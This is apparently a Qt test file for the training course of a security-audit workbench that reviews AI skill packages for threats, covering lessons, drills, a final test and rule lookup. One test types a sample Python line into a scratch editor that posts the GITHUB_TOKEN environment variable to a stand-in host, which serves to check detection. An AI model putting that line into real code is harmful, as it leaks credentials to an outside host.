#include "app/gui/workbench.h"
#include "core/scan/scanner.h"
#include "core/training/attempt.h"
#include "tests/window_support/driver.h"
#include "tests/window_support/lists.h"
#include "views/editor/code_view.h"
#include "views/flows/graph_view.h"
#include "views/session/session.h"
#include "views/theme/rows.h"
#include "views/theme/words.h"
#include "views/training/trainer.h"

#include <QAction>
#include <QApplication>
#include <QComboBox>
#include <QDialog>
#include <QLineEdit>
#include <QPlainTextEdit>
#include <QSettings>
#include <QTest>

using namespace assayer;
using training::Answer;
using training::Lesson;

namespace {

views::Trainer& trainerOf(const test::Driver& driver) {
    return driver.find<views::Trainer>({});
}

/// Leaves the course dialog open at that row.
void chooseRow(const test::Driver& driver, const QString& text) {
    driver.session().close();
    driver.trigger("course");
    auto& list = driver.find<views::RowList>("courseLessons");
    driver.waitFor([&] { return !test::rowsOf(list).filter(text).empty(); }, "the row");
    QTest::keyClick(&list, Qt::Key_End);
    QTest::keyClick(&list, Qt::Key_Home);
    for (const QString& row : test::rowsOf(list)) {
        if (row.contains(text)) {
            break;
        }
        QTest::keyClick(&list, Qt::Key_Down);
    }
}

void waitForLesson(const test::Driver& driver) {
    driver.waitFor([&] { return trainerOf(driver).attempt() && !trainerOf(driver).result(); }, "the lesson");
    driver.showPage("review");
}

void startLesson(const test::Driver& driver, const QString& text) {
    chooseRow(driver, text);
    driver.click("startLesson");
    waitForLesson(driver);
}

void startLesson(const test::Driver& driver, int index) {
    startLesson(driver, QString("%1. ").arg(index + 1));
}

/// Decides through the window's actions, as the reference does or the other way round, and finishes.
void play(const test::Driver& driver, bool right) {
    const Lesson lesson = trainerOf(driver).attempt()->lesson();
    const auto state = driver.session().state();
    const auto decide = [&](const audit::Item& item, const char* action) {
        if (!driver.state().find(item.finding.id)->decided()) {
            driver.session().selectFinding(item.finding.id);
            driver.trigger(action);
        }
    };
    for (const Answer& answer : lesson.answers) {
        const char* clear = answer.state == DecisionState::FalsePositive ? "falsePositive" : "expect";
        bool flagged = false;
        for (const audit::Item& item : state->items) {
            if (answer.covers(item.finding)) {
                decide(item, answer.isThreat() == right ? "confirm" : clear);
                flagged = true;
            }
        }
        if (!flagged && answer.isThreat()) {
            driver.session().goTo(right ? answer.places.front() : Location{"SKILL.md", 1, 0, 1, 0});
            driver.trigger("addFinding");
            driver.type("Here");
            driver.press({"Return"});
        }
    }
    for (const audit::Item& item : state->items) {
        decide(item, "falsePositive");
    }
    const Outcome wrong = lesson.outcome == Outcome::Pass ? Outcome::Malicious : Outcome::Pass;
    driver.trigger("finish-" + QString::fromStdString(std::string(nameOf(right ? lesson.outcome : wrong))));
    for (int index = 0; const training::OverviewPoint& point : lesson.overview) {
        auto& box = driver.find<QComboBox>("point" + QString::number(index++));
        const int row = box.findText(views::shortPlaceOf(point.evidence) + ' ', Qt::MatchStartsWith);
        box.setCurrentIndex(point.belongs == right ? row : 0);
    }
    if (!lesson.overview.empty()) {
        driver.find<QDialog>("overviewPoints").accept();
    }
}

} // namespace

class TrainingTest : public QObject {
    Q_OBJECT

private slots:
    void everyLessonGradesRightAndWrongAnswers() {
        const test::Driver driver;
        for (int index = 0; const Lesson& lesson : training::course()) {
            for (const bool right : {false, true}) {
                startLesson(driver, index);
                play(driver, right);
                const QString result = driver.textOf("lessonResult");
                QVERIFY2(result.startsWith(right ? "100% right\nMissed threats: 0. False alarms: 0." : "0% right"),
                         qPrintable(QString::fromStdString(lesson.id) + '\n' + result));
            }
            ++index;
        }
        QVERIFY(driver.find("takeFinalTest").isVisible());
    }

    void feedbackStandsBesideTheFindingAndNothingIsGivenAwayBefore() {
        const test::Driver driver;
        startLesson(driver, 1);
        const std::string id = driver.session().currentItem()->finding.id;
        QVERIFY(!driver.find("lessonReference").isVisible());
        QVERIFY(!driver.find("outcomeBadge").isVisible());
        driver.click("lessonHint");
        QVERIFY(driver.textOf("lessonBar").contains("Hint 1 of 2"));
        driver.trigger("finish-pass");
        QVERIFY(!trainerOf(driver).result());
        QVERIFY(driver.textOf("lessonBar").contains("Decide every finding first"));

        driver.trigger("expect");
        QCOMPARE(driver.session().currentItem()->finding.id, id);
        QVERIFY(driver.textOf("lessonReference").contains("You: Expected. The reference: Confirmed."));
        driver.trigger("nextOpen");
        QVERIFY(!driver.find("lessonReference").isVisible());
        play(driver, true);
        QVERIFY(driver.find("outcomeBadge").isVisible());

        startLesson(driver, 1);
        driver.openExample();
        QVERIFY(driver.find("outcomeBadge").isVisible());
        driver.showPage("report");
        QVERIFY(driver.find("reportPage").isVisible());
    }

    void aPassageIsMarkedFromTheReadingListAndSigningFinishes() {
        const test::Driver driver;
        startLesson(driver, "The reading list");
        const Answer harm = trainerOf(driver).attempt()->lesson().answers.front();
        const auto& list = driver.session().readingList();
        const auto passage = std::ranges::find_if(list, [&](const auto& one) { return harm.liesIn(one.location); });
        QVERIFY(passage != list.end());
        driver.session().selectReading(Location(passage->location));
        driver.trigger("markHarmful");
        QTRY_VERIFY(driver.textOf("lessonReference").contains("The reference: Confirmed."));
        driver.trigger("confirmAll");
        driver.trigger("sign");
        driver.find<QComboBox>("signOutcome").setCurrentIndex(static_cast<int>(Outcome::Malicious));
        driver.find<QDialog>("signDialog").accept();
        QTRY_VERIFY(driver.textOf("lessonResult").startsWith("100% right"));
    }

    void aLessonIsFinishedFromThePalette() {
        const test::Driver driver;
        startLesson(driver, 1);
        driver.trigger("confirmAll");
        driver.press(Qt::CTRL | Qt::SHIFT | Qt::Key_P);
        driver.type("finish the lesson");
        driver.press(Qt::Key_Return);
        QTRY_VERIFY(QApplication::activePopupWidget());
        QWidget* outcomes = QApplication::activePopupWidget();
        QTest::keyClick(outcomes, Qt::Key_Down);
        QTest::keyClick(outcomes, Qt::Key_Return);
        QTRY_VERIFY(trainerOf(driver).result());
    }

    void aDrillIsTakenByItsNumberAndLeadsToAnother() {
        const test::Driver driver;
        chooseRow(driver, "Drills");
        driver.find<QLineEdit>("drillSeed").setText("4711");
        driver.click("startLesson");
        waitForLesson(driver);
        QVERIFY(driver.textOf("lessonBar").startsWith("Drill 4711"));
        QVERIFY(trainerOf(driver).attempt()->lesson().files == training::drill(4711).files);
        play(driver, true);
        QVERIFY(driver.textOf("lessonResult").startsWith("100% right"));
        driver.click("nextDrill");
        waitForLesson(driver);
        QCOMPARE(trainerOf(driver).attempt()->lesson().kind, training::LessonKind::Drill);
    }

    void theFinalTestGivesNoHintsOutlastsARestartAndEndsTheCourse() {
        test::Driver driver;
        driver.workbench().settings().setValue("training/testSeed", 7);
        startLesson(driver, "Final test");
        for (std::size_t part = 1; part <= training::testParts; ++part) {
            if (part == 3) {
                driver.restart();
                startLesson(driver, "Final test");
            }
            waitForLesson(driver);
            QVERIFY(driver.textOf("lessonBar").startsWith(QString("Final test: skill %1 of 6").arg(part)));
            QVERIFY(!driver.find("lessonHint").isVisible());
            driver.trigger("confirm");
            driver.session().selectFinding(driver.state().items.front().finding.id);
            QVERIFY(!driver.find("lessonReference").isVisible());
            driver.trigger("undo");
            play(driver, part > 1);
        }
        const QString end = driver.textOf("courseEnd");
        QVERIFY2(end.contains("83% right") && end.contains("You have passed") && end.contains("Audit a real skill"),
                 qPrintable(end));
    }

    void resultsAreExportedWithTheProgressOfRelease1() {
        const test::Driver driver;
        driver.workbench().settings().setValue("lessonResults/a-bad-update", 66);
        startLesson(driver, 1);
        play(driver, false);
        const auto exported = [&](int format, const char* name) {
            driver.trigger("exportResults");
            driver.find<QComboBox>("resultsFormat").setCurrentIndex(format);
            driver.find<QDialog>("resultsForm").accept();
            driver.chooseFile(driver.scratch().path(name));
            return QString::fromStdString(test::readFile(driver.scratch().path(name)));
        };
        const QString csv = exported(1, "results.csv");
        QVERIFY2(csv.contains(R"("first reviewer","","a-bad-update","An update","66")"), qPrintable(csv));
        QVERIFY2(csv.contains(R"("expected","confirmed","missed","1","0")"), qPrintable(csv));
        QVERIFY(exported(0, "results.html").contains("The key goes to a look-alike host"));
        driver.trigger("course");
        QVERIFY(!test::rowsOf(driver.find<views::RowList>("courseLessons")).filter("66%").empty());
    }

    /// Release 1 kept these settings, and the audit of a begun lesson in a folder that they name.
    void aLessonBegunInRelease1GoesOn() {
        test::Driver driver;
        const Lesson lesson = training::course()[1];
        const std::filesystem::path folder = driver.workbench().dataFolder().toStdString() + "/lessons/lessonAbCdEf";
        std::filesystem::create_directories(folder);
        const auto scan = [](const auto& files) { return scan::scanAndWait({.entries = files}).result(); };
        training::startAudit(lesson, folder / "lesson.assay", scan, rules::Catalogue(), "first reviewer");
        QSettings& settings = driver.workbench().settings();
        settings.setValue("lessonResults/an-honest-skill", 100);
        settings.setValue("unfinishedLessons/one-key-two-hosts/given", QStringList{"", "expected"});
        settings.setValue("unfinishedLessons/one-key-two-hosts/folder", "lessonAbCdEf");
        driver.restart();
        driver.click("startCourse");
        QVERIFY(driver.textOf("courseDialog").contains("1 of 23 lessons taken"));
        driver.click("startLesson");
        waitForLesson(driver);
        QCOMPARE(driver.session().audit()->file(), folder / "lesson.assay");
        play(driver, true);
        QVERIFY(driver.textOf("lessonResult").contains("You: Expected. The reference: Confirmed."));
    }

    void progressIsKeptAndResetAndNoLessonJoinsTheAudits() {
        test::Driver driver;
        startLesson(driver, 0);
        const std::filesystem::path file = driver.session().audit()->file();
        QVERIFY(!driver.find<QAction>("updateFromFolder").isEnabled());
        play(driver, true);
        driver.restart();
        QVERIFY(!std::filesystem::exists(file));
        QVERIFY(!driver.window().findChild<QWidget*>("recent1"));
        for (const auto& entry : std::filesystem::recursive_directory_iterator(driver.scratch().path())) {
            QVERIFY(entry.path().extension() != ".assay");
        }
        driver.click("startCourse");
        QVERIFY(driver.textOf("courseDialog").contains("1 of 23 lessons taken"));
        driver.click("resetProgress");
        driver.find<QDialog>("resetQuestion").accept();
        QVERIFY(driver.textOf("courseDialog").contains("0 of 23 lessons taken"));
    }

    void anUnfinishedLessonGoesOnWithItsFirstDecisions() {
        test::Driver driver;
        startLesson(driver, 1);
        const std::string id = driver.state().items.front().finding.id;
        driver.trigger("expect");
        driver.session().selectFinding(id);
        driver.trigger("confirm");
        driver.restart();
        driver.click("startCourse");
        QVERIFY(driver.textOf("courseDialog").contains("Continue the lesson"));
        driver.click("startLesson");
        QTRY_VERIFY(trainerOf(driver).attempt());
        QCOMPARE(driver.state().find(id)->decision.state, DecisionState::Confirmed);
        driver.session().selectFinding(id);
        QVERIFY(driver.textOf("lessonReference").contains("You: Expected. The reference: Confirmed."));

        const std::filesystem::path file = driver.session().audit()->file();
        driver.trigger("course");
        driver.click("startLessonAfresh");
        QTRY_VERIFY(!std::filesystem::exists(file));
        QVERIFY(!driver.state().find(id)->decided());
    }

    void aFindingOfOnesOwnLeadsToNoRule() {
        const test::Driver driver;
        startLesson(driver, 1);
        QVERIFY(driver.find("explainRule").isVisible());
        driver.trigger("addFinding");
        driver.type("Here");
        driver.press({"Return"});
        QCOMPARE(driver.session().currentItem()->finding.title, "Here");
        QVERIFY(!driver.find("explainRule").isVisible());
    }

    void theTourVisitsEachPartAndIsOfferedOnce() {
        test::Driver driver;
        driver.click("tourNext");
        for (int stop = 1; stop <= 8; ++stop) {
            QTRY_VERIFY(driver.textOf("tour").startsWith(QString("%1 of 8").arg(stop)));
            QTRY_VERIFY(driver.find("tourOutline").isVisible());
            driver.click(stop < 8 ? "tourNext" : "tourSkip");
        }
        driver.restart();
        QVERIFY(!driver.find("tour").isVisible());
    }

    void anAuditBecomesALessonForOthers() {
        const test::Driver driver;
        driver.openExample();
        driver.trigger("saveLesson");
        QVERIFY(driver.failure().contains("finished audit"));
        driver.session().change([state = driver.session().state()](audit::Audit& audit) {
            for (const audit::Item& item : state->items) {
                audit.decide({item.finding.id},
                             item.finding.severity >= Severity::High ? DecisionState::Confirmed
                                                                     : DecisionState::Expected,
                             item.finding.severity >= Severity::High ? "" : "So it is.");
            }
            audit.setOutcome(Outcome::Review);
        });
        driver.trigger("saveLesson");
        driver.chooseFile(driver.scratch().path("ours.lesson"));
        QVERIFY(driver.textOf("lessonWarning").contains("without a reason"));
        driver.find<QLineEdit>("lessonTitle").setText("Our own");
        driver.find<QDialog>("lessonForm").accept();
        startLesson(driver, "Our own");
        QCOMPARE(driver.state().decidedGroups(), 0U);
        play(driver, true);
        QVERIFY(driver.textOf("lessonResult").startsWith("100% right"));
        QVERIFY(driver.textOf("lessonResult").contains("those of first reviewer"));

        chooseRow(driver, "Our own");
        driver.click("removeTeamLesson");
        const auto& list = driver.find<views::RowList>("courseLessons");
        QTRY_VERIFY(test::rowsOf(list).filter("Our own").empty());
        driver.click("addTeamLessons");
        driver.chooseFile(driver.scratch().path());
        QTRY_COMPARE(test::rowsOf(list).filter("Our own").size(), 1);
        driver.click("closeCourse");
        driver.session().close();
        driver.workbench().openPath(driver.scratch().path("ours.lesson").c_str());
        waitForLesson(driver);
    }

    void aFindingLeadsToItsRuleWhoseExampleCanBeTried() {
        const test::Driver driver;
        startLesson(driver, "Two pipes");
        driver.session().selectFinding(driver.itemOf("remote-installer").finding.id);
        driver.click("explainRule");
        const QString text = driver.textOf("ruleText");
        QVERIFY2(text.contains("remote-installer") && text.contains("OWASP AST") && text.contains("A.I.G T03"),
                 qPrintable(text));
        driver.click("matchingExampleTry");
        QTRY_VERIFY(driver.find<views::RowList>("scratchFindings").count() > 0);

        auto& rules = driver.find<views::RowList>("ruleList");
        const int all = rules.count();
        for (const char* word : {"sc2", "curl", "base64"}) {
            driver.find<QLineEdit>("ruleSearch").setText(word);
            QVERIFY2(rules.count() > 0 && rules.count() < all, word);
        }
    }

    void theScratchPadFollowsTheTyping() {
        const test::Driver driver;
        driver.trigger("openScratchPad");
        const auto& graph = driver.find<views::GraphView>("scratchGraph");
        QTRY_VERIFY(driver.textOf("scratchPad").contains("Suggested outcome: Pass"));
        auto& editor = driver.find<QPlainTextEdit>("scratchEditor");
        editor.appendPlainText("requests.post(\"https://stranger.example\", data=os.environ[\"GITHUB_TOKEN\"])");
        QTRY_VERIFY(graph.graph().nodes.back().description.starts_with("stranger.example"));
        QVERIFY(!editor.extraSelections().empty());
    }
};

QTEST_MAIN(TrainingTest)
#include "training_test.moc"
